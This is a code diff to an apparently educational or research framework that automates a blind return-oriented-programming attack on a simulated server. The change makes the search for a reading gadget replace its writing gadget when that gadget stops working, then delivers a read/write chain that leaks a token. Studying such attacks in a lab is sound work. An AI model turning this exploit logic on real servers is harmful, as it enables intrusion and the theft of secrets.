@@ -4,6 +4,7 @@ It needs a server whose workers all have one layout, so that what a crash teache
 """
 
 from functools import partial
+from itertools import count
 
 from rewritelab.attacks.blind.calls import (
     Call,
@@ -12,8 +13,9 @@ from rewritelab.attacks.blind.calls import (
     chain_of,
     try_reading,
     try_writing,
+    writes,
 )
-from rewritelab.attacks.blind.hijack import Hijack
+from rewritelab.attacks.blind.hijack import Frame, Hijack
 from rewritelab.attacks.blind.search import Search
 from rewritelab.attacks.blind.stack import (
     Stack,
@@ -30,6 +32,11 @@ from rewritelab.attacks.victims.doorman import DOORMAN, Doorman
 _BUDGET = 40_000
 _SHOWN_BYTES = 64
 _SHOWN_INSTRUCTIONS = 6
+_TRIES_PER_CHECK = 64
+
+
+class _WriterLost(Exception):
+    """It began inside a jump, for example, whose distance a new layout has changed."""
 
 
 def _run(attacker: Attacker) -> None:
@@ -71,7 +78,11 @@ def _break_in(attacker: Attacker, target: Target) -> None:
         did(step, _describe(writer, search), _disassembly(hijack, writer, writer))
 
     with attacker.attempting(step := "find a gadget that reads"):
-        reader = search.find(partial(try_reading, hijack, writer=writer))
+        while (reader := _find_reader(search, hijack, writer)) is None:
+            writer = search.find(partial(try_writing, hijack))
+            did(
+                "replace the gadget that writes", f"it stopped working; {_describe(writer, search)}"
+            )
         did(step, _describe(reader, search), _disassembly(hijack, reader, writer))
 
     with attacker.attempting(step := "deliver the chain"):
@@ -79,6 +90,21 @@ def _break_in(attacker: Attacker, target: Target) -> None:
         calls = [Call(reader, source, buffer, TOKEN_SIZE), Call(writer, sink, buffer, TOKEN_SIZE)]
         target.probe(hijack.payload(chain_of(hijack, calls)))
         did(step, f"the two gadgets read from descriptor {source} and write to {sink}")
+
+
+def _find_reader(search: Search, hijack: Hijack, writer: Gadget) -> Gadget | None:
+    """None if the writer stops working, since no reader could then be seen to work."""
+    tries = count(1)
+
+    def test(address: int, frame: Frame) -> Gadget | None:
+        if next(tries) % _TRIES_PER_CHECK == 0 and not writes(hijack, writer):
+            raise _WriterLost
+        return try_reading(hijack, address, frame, writer)
+
+    try:
+        return search.find(test)
+    except _WriterLost:
+        return None
 
 
 def _words(stack: Stack) -> tuple[str, ...]:
